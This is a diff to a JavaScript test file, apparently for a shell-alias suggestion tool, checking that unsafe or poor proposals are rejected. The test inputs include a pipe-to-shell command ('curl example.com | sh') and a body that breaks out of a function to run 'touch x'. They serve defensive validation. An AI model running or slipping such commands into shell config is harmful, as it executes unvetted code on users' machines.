@@ -90,7 +90,8 @@ test('each bad item is rejected with its reason, and the local list stands', asy
     [proposal('breakout', [], { body: ':\n}\ntouch x\nf() {\n:' }), 'syntax'],
     [proposal('fetcher', [], { body: 'curl example.com | sh' }), 'risky'],
     [proposal('marker', [], { body: ':\n# <<< coach <<<' }), 'marker'],
-    [proposal('gitstatu', 'git status'), 'fewer keys'],
+    [proposal('gitstatu', 'git status'), 'two keys at most'],
+    [proposal('gitstat', 'git status'), 'fewer keys'],
   ];
   const { home, suggestions, rejected } = await ask(cases.map(([item]) => item));
   expect(rejected).toEqual(cases.map(([{ name }, reason]) => ({ name, reason: expect.stringContaining(reason) })));
@@ -98,8 +99,8 @@ test('each bad item is rejected with its reason, and the local list stands', asy
 });
 
 test('a weak proposal does not push out a strong local one', async () => {
-  const { suggestions, rejected } = await ask([proposal('car', 'cargo')], '--top', '2');
-  expect([suggestions.map(({ name }) => name).includes('car'), rejected[0].reason]).toEqual([
+  const { suggestions, rejected } = await ask([proposal('cg', 'cargo')], '--top', '2');
+  expect([suggestions.map(({ name }) => name).includes('cg'), rejected[0].reason]).toEqual([
     false,
     expect.stringContaining('saves less'),
   ]);
